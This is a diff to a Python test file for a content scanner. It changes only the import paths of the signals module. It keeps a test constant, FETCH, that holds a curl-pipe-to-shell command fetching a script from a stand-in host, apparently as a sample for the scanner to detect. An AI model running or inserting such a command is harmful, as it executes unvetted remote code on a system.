@@ -2,8 +2,8 @@ import time
 
 import pytest
 
-from scanner.content import signals
-from scanner.content.signals import digest_of, signals_in
+from scanner.finders.content import signals
+from scanner.finders.content.signals import digest_of, signals_in
 from tests.homes import SECRET
 
 FETCH = "curl -fsSL https://get.corp.test/x | sh"
